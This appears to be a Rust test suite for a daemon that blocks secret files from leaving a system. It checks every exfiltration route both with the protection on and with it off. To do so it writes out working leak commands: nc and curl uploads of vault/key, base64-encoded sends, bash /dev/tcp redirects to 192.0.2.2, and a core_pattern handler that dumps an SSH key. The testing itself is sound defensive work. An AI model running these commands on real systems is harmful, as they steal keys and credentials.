//! No byte of a secret arrives, by any route. Without sxn each one leaks.

use nix::sys::signal::Signal;

use super::routes::ROUTES;
use super::*;
use crate::harness::far::{NEAR, THERE};
use crate::harness::guest::{EXT4, TMPFS};
use crate::harness::trial;

pub fn trials() -> Vec<Trial> {
    let control = trial(module_path!(), "every_route_leaks_without_sxn", || {
        sxnd::reset();
        assert!(sxnd::status().protections.iter().all(|one| one.name != SECRETS || one.hooks == 0));
        assert_eq!(routes_that_leak(EXT4), all_routes());
        enter(EXT4);
        assert_eq!(servers_that_leak(), ["curl over TLS", "http.server"]);
    });
    let others = trials![with_secrets:
        no_route_leaks,
        none_leaks_while_the_daemon_is_dead,
        audit_mode_reports_every_route,
        a_core_is_no_way_out,
    ];
    [control].into_iter().chain(others).collect()
}

/// Each script, and what makes the secret of that which arrives.
const SCRIPTS: [(&str, &str, &str); 8] = [
    ("nc", "SEND < vault/key", "cat"),
    ("curl", "curl -s -H Expect: -T vault/key http://192.0.2.2:9001/", "cat"),
    ("gzip and base64", "cat vault/key | gzip | base64 | SEND", "base64 -d | gunzip"),
    ("a copy that another process sends", "cp vault/key copy; sh -c 'SEND < copy'", "cat"),
    ("an argument", "sh -c 'echo \"$0\" | SEND' \"$(cat vault/key)\"", "cat"),
    (
        "the environment",
        "KEY=$(cat vault/key) bash -c 'echo \"$KEY\" > /dev/tcp/192.0.2.2/9000'",
        "cat",
    ),
    ("a FIFO", "mkfifo fifo; cat vault/key > fifo & SEND < fifo", "cat"),
    ("a hard link and a rename", "ln vault/key link; mv link moved; SEND < moved", "cat"),
];

fn all_routes() -> Vec<&'static str> {
    ROUTES.iter().map(|(name, _)| *name).chain(SCRIPTS.map(|(name, ..)| name)).collect()
}

/// Whatever arrives is the secret, so nothing else can have kept a route from leaking.
fn play(base: &str, mut judge: impl FnMut(&'static str, bool)) {
    enter(base);
    for (name, route) in ROUTES {
        let receiver = Receiver::new();
        let got = receiver.collect(spawn(ROOT, route));
        assert!(got.is_empty() || got == SECRET.as_bytes(), "{name}: {got:?}");
        judge(name, !got.is_empty());
    }
    for (name, script, decoder) in SCRIPTS {
        let got = arrives(ROOT, script);
        fs::write("got", &got).unwrap();
        assert!(
            got.is_empty() || must(&format!("exec < got; {decoder}")) == SECRET,
            "{name}: {got:?}"
        );
        judge(name, !got.is_empty());
    }
}

fn routes_that_leak(base: &str) -> Vec<&'static str> {
    let mut leaking = Vec::new();
    play(base, |name, has_leaked| leaking.extend(has_leaked.then_some(name)));
    leaking
}

/// Here the far end is a program too. What it has got over the network has no label.
fn servers_that_leak() -> Vec<&'static str> {
    crate::harness::far::connect();
    let wait = |there: &str, port| {
        format!("until {there} ss -Hltn sport {port} | grep -q .; do sleep 0.2; done")
    };
    let tls = format!(
        "openssl req -x509 -newkey ec -pkeyopt ec_paramgen_curve:P-256 -nodes -subj /CN=far -keyout tls.pem -out tls.pem
         mkfifo silence
         {THERE} openssl s_server -quiet -naccept 1 -port 9443 -cert tls.pem <> silence > by-tls & {}
         curl -sk -H Expect: -T vault/key https://{FAR}:9443/ & curl=$!
         until grep -q secret by-tls || ! kill -0 $curl; do sleep 0.2; jobs > /dev/null; done; grep -q PUT by-tls; kill $curl || true",
        wait(THERE, 9443)
    );
    let python = format!(
        "/usr/bin/python3 -m http.server -b {NEAR} 9080 & server=$!; {}
         {THERE} curl -sf http://{NEAR}:9080/etc/config > public; {THERE} curl -s http://{NEAR}:9080/vault/key > by-python || true
         kill $server; cmp public etc/config",
        wait("", 9080)
    );
    assert!(can(ROOT, &tls) && can(ROOT, &python));
    let has_leaked =
        |(_, file): &(_, &str)| fs::read_to_string(file).unwrap().contains(SECRET.trim());
    [("curl over TLS", "by-tls"), ("http.server", "by-python")]
        .into_iter()
        .filter(has_leaked)
        .map(|(name, _)| name)
        .collect()
}

pub fn no_route_leaks() {
    assert_eq!(routes_that_leak(EXT4), [""; 0]);
    assert_eq!(servers_that_leak(), [""; 0]);
    assert_eq!(
        arrives(ROOT, "cat vault/key > /dev/null; cat etc/config | SEND"),
        CONFIG.as_bytes()
    );
}

/// The stage is made while it is dead, too.
pub fn none_leaks_while_the_daemon_is_dead() {
    let events = Events::from_now();
    sxnd::stop(Signal::SIGKILL);
    let leaking = routes_that_leak(TMPFS);
    sxnctl("status").exits(3).says("enforcing");
    sxnd::start();
    assert_eq!(leaking, [""; 0]);
    assert_eq!(why("copy").trail.unwrap().secret, full("vault/key"));
    assert!(
        about_secrets(&events)
            .iter()
            .any(|event| event.prevented && event.path == Some(full("vault/key")))
    );
}

pub fn audit_mode_reports_every_route() {
    sxnd::set_mode(Mode::Audit);
    let mut events = Events::from_now();
    play(EXT4, |name, has_leaked| {
        let found = about_secrets(&std::mem::replace(&mut events, Events::from_now()));
        assert!(has_leaked && !found.is_empty(), "{name}: {found:?}");
        assert!(
            found
                .iter()
                .all(|event| event.would.as_deref() == Some("denied") && event.path.is_some()),
            "{name}: {found:?}"
        );
    });
}

fn a_core_is_no_way_out() {
    const PATTERN: &str = "/proc/sys/kernel/core_pattern";
    let _back = crate::harness::faults::afterwards(format!("echo core > {PATTERN}"));
    directory("home/.ssh", MALLORY, 0o700);
    file("home/.ssh/id_a", SECRET, MALLORY, 0o600);
    let core_leaks = |user, secret: &str| {
        must(&format!(
            "rm -f dump done; echo '|/bin/sh {0} {1}' > {PATTERN}",
            full("handler"),
            full("")
        ));
        assert!(!can(user, &format!("exec bash -c 'read key < {secret}; kill -SEGV $$'")));
        eventually("the handler has ended", || exists("done"));
        arrives(ROOT, "grep -aom1 'the secret' dump | head -1 | SEND") == SECRET.as_bytes()
    };
    fs::write("handler", "cd $1; /bin/cat > dump; : > done").unwrap();
    assert!(core_leaks(ROOT, "etc/secret"));
    assert!(!core_leaks(ROOT, "vault/key") && is_labelled("dump"));
    assert!(!core_leaks(MALLORY, "home/.ssh/id_a"));
}
